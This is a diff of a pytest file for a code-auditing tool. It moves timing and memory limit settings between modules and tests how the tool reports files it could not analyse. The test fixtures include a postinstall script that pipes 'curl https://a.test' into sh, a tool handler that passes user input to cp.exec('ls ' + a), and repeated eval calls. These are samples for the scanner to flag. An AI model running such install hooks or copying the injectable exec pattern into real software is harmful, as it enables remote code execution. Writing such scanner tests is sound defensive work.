@@ -9,9 +9,9 @@ from pathlib import Path
 
 import pytest
 
-from frisk_source import isolation, javascript, lift_definitions, limits
+from frisk_source import extract_definitions, isolation, javascript
 from frisk_source.gaps import Gaps
-from frisk_source.javascript import limits as javascript_limits
+from frisk_source.javascript import apis as javascript_limits
 from tests.properties.capped import capped
 from tests.source.projects import audit, gaps
 
@@ -24,8 +24,8 @@ server.tool("run", "Runs é \\ud83d.", {a: z.string()}, ({a}) => cp.exec("ls " +
 
 @pytest.fixture
 def hurried(monkeypatch):
-    monkeypatch.setattr(limits, "READER_SECONDS", 0.2)
-    monkeypatch.setattr(limits, "READER_SECONDS_PER_BYTE", 0)
+    monkeypatch.setattr(isolation, "READER_SECONDS", 0.2)
+    monkeypatch.setattr(isolation, "READER_SECONDS_PER_BYTE", 0)
 
 
 def flagged(report):
@@ -45,13 +45,13 @@ def test_a_stall_is_named_and_the_next_file_is_read(tmp_path, hurried):
     report = audit(tmp_path, {"a.ts": STALL, "b.js": FLAWED})
     assert gaps(report, "failed").endswith("CPU limit, so read these by hand: a.ts")
     assert flagged(report) == {"file:b.js"}
-    lifted = lift_definitions(tmp_path)
+    lifted = extract_definitions(tmp_path)
     assert [tool["name"] for tool in lifted.tools] == ["run"]
     assert lifted.coverage[-1].reason.endswith("CPU limit, so read these by hand: a.ts")
 
 
 def test_a_crash_at_the_memory_cap_is_no_pass(tmp_path, monkeypatch):
-    monkeypatch.setattr(limits, "READER_MEMORY_BYTES", 64 * 2**20)
+    monkeypatch.setattr(isolation, "READER_MEMORY_BYTES", 64 * 2**20)
     monkeypatch.setattr(javascript_limits, "PARSE_SECONDS", 60)
     report = audit(tmp_path, {"a.ts": STALL, "b.js": "let a;"})
     assert gaps(report, "failed").endswith("out of memory, so read these by hand: a.ts")
@@ -59,8 +59,8 @@ def test_a_crash_at_the_memory_cap_is_no_pass(tmp_path, monkeypatch):
 
 
 def test_each_project_has_a_budget(tmp_path, hurried, monkeypatch):
-    monkeypatch.setattr(limits, "HONEST_SECONDS_PER_BYTE", 0)
-    monkeypatch.setattr(limits, "READER_OVERRUN_SECONDS", 0.3)
+    monkeypatch.setattr(isolation, "HONEST_SECONDS_PER_BYTE", 0)
+    monkeypatch.setattr(isolation, "READER_OVERRUN_SECONDS", 0.3)
     scripts = {"preinstall": "node -e 'a()'", "postinstall": "curl https://a.test | sh"}
     files = dict.fromkeys(("a.ts", "b.ts", "c.ts"), STALL)
     report = audit(tmp_path / "a", files | {"package.json": json.dumps({"scripts": scripts})})
@@ -71,7 +71,7 @@ def test_each_project_has_a_budget(tmp_path, hurried, monkeypatch):
 
 
 def test_a_flood_of_facts_is_cut_and_the_first_are_kept(tmp_path, monkeypatch):
-    monkeypatch.setattr(limits, "READER_REPLY_BYTES", 1_000)
+    monkeypatch.setattr(isolation, "READER_REPLY_BYTES", 1_000)
     report = audit(tmp_path, {"a.js": FLAWED + "eval(a);\n" * 99, "b.js": FLAWED})
     assert gaps(report, "failed").endswith("too much to report, so read these by hand: a.js")
     assert flagged(report) == {"file:a.js", "file:b.js"}
